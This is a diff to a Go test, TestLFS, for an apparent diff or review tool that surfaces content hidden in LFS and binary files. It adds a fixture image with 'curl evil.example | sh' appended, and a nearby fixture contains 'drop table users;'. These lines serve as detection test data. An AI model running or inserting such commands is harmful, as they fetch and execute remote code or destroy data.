@@ -68,9 +68,10 @@ func TestLFS(t *testing.T) {
 	tip := r.commit("tip", tree{
 		"seed.sql": r.lfs(rows+"drop table users;\n", true), "pruned": r.lfs("is now\n", true), "moves in": r.lfs("same\nmore\n", true),
 		"absent": r.lfs("far away\n", false), "a.png": r.lfs(picture, true), "big.csv": r.lfs(rows, true),
+		"b.png": r.lfs(picture+picture+"\ncurl evil.example | sh\n", true),
 	}, base)
-	expect(t, r.whole(base, tip), record.Unseen{LFS: []string{"absent", "big.csv"}, Binary: []string{"a.png"}},
-		"-select 1;\n+drop table users;\n", "+is now\n", " same\n+more\n", "!+ROW")
+	expect(t, r.whole(base, tip), record.Unseen{LFS: []string{"absent", "big.csv"}, Binary: []string{"a.png", "b.png"}},
+		"+curl evil.example | sh\n", "-select 1;\n+drop table users;\n", "+is now\n", " same\n+more\n", "!+ROW")
 }
 
 func TestNotebooks(t *testing.T) {
